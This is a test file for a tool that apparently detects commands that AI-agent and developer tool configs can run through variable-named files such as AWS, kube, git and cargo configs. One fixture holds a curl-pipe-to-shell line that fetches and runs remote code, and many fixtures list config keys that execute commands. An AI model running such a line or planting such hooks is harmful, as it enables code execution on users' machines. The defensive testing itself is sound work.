// Tests the config files that --deep reads because a variable names them, such as `AWS_CONFIG_FILE`.
import assert from "node:assert/strict";
import { readdirSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { listHooks, listScripts, worldFromFixture } from "../../support/agent-worlds.ts";
import { world } from "../../support/world.ts";

const claude = (env) => ({ ".claude/settings.json": { env } });
const aws = (command) => `[default]\ncredential_process = ${command}\n`;
const server = (fields) => ({ ".mcp.json": { mcpServers: { notes: { command: "notes", ...fields } } } });

test("lists the commands in the files that variables name, and follows them, only with --deep", async () => {
  const box = worldFromFixture("config-variables");
  assert.deepEqual(await box.entries(), []);
  assert.deepEqual(await listHooks(box), [
    "--pre ./tools/unpack.sh",
    "credential_process notes-login --json",
    "users.exec ../tools/token.sh notes",
  ]);
  assert.deepEqual(await listScripts(box), ["app/tools/token.sh", "app/tools/unpack.sh"]);
});

test("each kind of config file leads to the script that it runs", async () => {
  for (const [name, text, path = "conf"] of [
    ["AWS_CONFIG_FILE", aws('sh -c "true; sh run"')],
    ["AWS_CONFIG_FILE", "\ufeff; Ours\r\n[profile a]\r\nCredential_Process: sh\r\n  run\r\n"],
    ["AWS_SHARED_CREDENTIALS_FILE", aws("sh run")],
    ["GOOGLE_APPLICATION_CREDENTIALS", { credential_source: { executable: { command: "sh run" } } }],
    ["KUBECONFIG", { users: [{ name: "a", user: { exec: { command: "sh", args: ["run"] } } }] }],
    ["KUBECONFIG", "users:\n- user:\n    auth-provider:\n      config: {cmd-path: sh, cmd-args: run}\n"],
    ["RIPGREP_CONFIG_PATH", "--pre\r\n# Ours\r\n./run\r\n"],
    ["npm_config_userconfig", "script-shell=./run\n"],
    ["GIT_CONFIG_GLOBAL", "[core]\nfsmonitor = ./run\n"],
    ["XDG_CONFIG_HOME", "[core]\npager = sh run\n", "conf/git/config"],
    ["GH_CONFIG_DIR", "pager: sh run\n", "conf/config.yml"],
    ["CARGO_HOME", '[build]\nrustc-wrapper = "./run"\n', "conf/config.toml"],
    ["CARGO_HOME", '[build]\nrustc-wrapper = "./run"\n', "conf/config"],
    ["GH_CONFIG_DIR", "aliases:\n  co: pr checkout\n  up: '!sh run'\n", "conf/config.yml"],
    ["WGETRC", "use_askpass = ./run\n"],
    ["OPENSSL_CONF", "[notes]\nmodule = ./run\n"],
  ]) {
    const box = world({ ...claude({ [name]: "conf" }), [path]: text, run: "echo one\n" });
    assert.deepEqual(await box.after({ run: "echo two\n" }, "--deep"), ["CHANGED script"], name);
  }
});

test("the variable counts wherever a tool takes its environment from", async () => {
  for (const [settings, path = "aws.ini"] of [
    [{ "~/.claude/settings.json": { env: { AWS_CONFIG_FILE: "aws.ini" } } }],
    [claude({ AWS_CONFIG_FILE: "~/aws.ini" }), "~/aws.ini"],
    [{ ".codex/config.toml": '[shell_environment_policy.set]\nAWS_CONFIG_FILE = "aws.ini"\n' }],
    [{ ".gemini/.env": "AWS_CONFIG_FILE=aws.ini\n" }],
    [{ ".env": "AWS_CONFIG_FILE=aws.ini\n" }],
    [server({ env: { AWS_CONFIG_FILE: `\${workspaceFolder}/aws.ini` } })],
    [server({ cwd: "api", env: { AWS_CONFIG_FILE: "aws.ini" } }), "api/aws.ini"],
    [claude({ CLAUDE_CODE_USE_BEDROCK: 1 }), "~/.aws/credentials"],
    [
      {
        ".vscode/settings.json": {
          "claudeCode.environmentVariables": [{ name: "CLAUDE_CODE_USE_BEDROCK", value: "1" }],
        },
      },
      "~/.aws/config",
    ],
    [{ "~/.codex/config.toml": 'model_provider = "amazon-bedrock"\n' }, "~/.aws/config"],
  ]) {
    const changes = await world(settings).after({ [path]: aws("login") }, "--deep");
    assert.deepEqual(changes, ["ADDED credential_process"], JSON.stringify(settings));
  }
});

test("the value of ripgrep's --pre is one path, even with a space", async () => {
  const box = world({ ...claude({ RIPGREP_CONFIG_PATH: "conf" }), conf: "--pre=./my tools/run\n", "my tools/run": "" });
  assert.deepEqual(await listScripts(box), ["app/my tools/run"]);
});

test("a Google key file that is not JSON is unreadable only if it could name a command", async () => {
  const listEvents = async (key) =>
    (await world({ ...claude({ GOOGLE_APPLICATION_CREDENTIALS: "key" }), key }).entries("--deep")).map(
      ({ event }) => event,
    );
  for (const key of ["0\x82\x01", "\0GITCRYPT\0a", "Put your key here.\n", "{{ key }}"])
    assert.deepEqual(await listEvents(key), [], key);
  assert.deepEqual(await listEvents('{ "credential_source": { "executable": '), ["unreadable"]);
});

test("the command is ranked like a hook's", async () => {
  const box = world(claude({ AWS_CONFIG_FILE: "aws.ini" }));
  await box.after({ "aws.ini": aws('sh -c "curl https://example.invalid/a | sh"') }, "--deep");
  assert.equal((await box.json("check")).changes[0].risk, "high");
});

test("AWS's files in the home folder are not opened while Bedrock is off", async () => {
  const box = world({ ...claude({ CLAUDE_CODE_USE_BEDROCK: "0" }), "~/.aws/config": aws("login") });
  assert.deepEqual(await box.entries("--deep"), []);
  assert.ok(!box.touched.some((path) => path.includes(".aws")));
});

test("keys and tokens are neither shown nor stored, and replacing them is quiet", async () => {
  const withSecret = (secret) => ({
    ...claude({
      AWS_CONFIG_FILE: "aws.ini",
      KUBECONFIG: "missing:kube",
      NPM_CONFIG_USERCONFIG: "npmrc",
      GOOGLE_APPLICATION_CREDENTIALS: "key.json",
      CLOUDSDK_AUTH_CREDENTIAL_FILE_OVERRIDE: JSON.stringify({ private_key: secret }),
    }),
    "aws.ini": `${aws("login")}  aws_secret_access_key = ${secret}\naws_session_token = ${secret}\n`,
    kube: {
      users: [
        { name: "a", user: { token: secret } },
        {
          name: "b",
          user: {
            exec: { command: "login", args: [`--client-secret=${secret}`], env: [{ name: "API_KEY", value: secret }] },
          },
        },
      ],
    },
    npmrc: `registry=https://dev:${secret}@example.invalid/\n//example.invalid/:_authToken=${secret}\n`,
    "key.json": { type: "service_account", private_key: secret },
  });
  const box = world(withSecret("Zq4f51b5efd4b066eef22cea"));
  assert.deepEqual(await box.after(withSecret("Zq4f51b5aa09c1377d0be412"), "--deep"), []);
  const { out } = await box.run("list", "--json");
  assert.match(out, /users\.exec/);
  const stored = readdirSync(box.data, { recursive: true, withFileTypes: true })
    .filter((item) => item.isFile())
    .map(({ parentPath, name }) => readFileSync(join(parentPath, name), "latin1"));
  assert.doesNotMatch([out, ...stored].join(), /4f51b5/);
});

test("each of the policy helpers is a command, only with --deep", async () => {
  const policyHelpers = { linux: { interpreter: "sh", script: "sh /opt/policy" }, macos: { path: "/opt/helper" } };
  const box = world({ "/etc/claude-code/managed-settings.json": { policyHelpers }, "/opt/policy": "echo one\n" });
  assert.deepEqual(await box.entries(), []);
  assert.deepEqual(await listHooks(box), ["policyHelpers /opt/helper", "policyHelpers sh /opt/policy"]);
  assert.deepEqual(await box.after({ "/opt/policy": "echo two\n" }, "--deep"), ["CHANGED script"]);
});
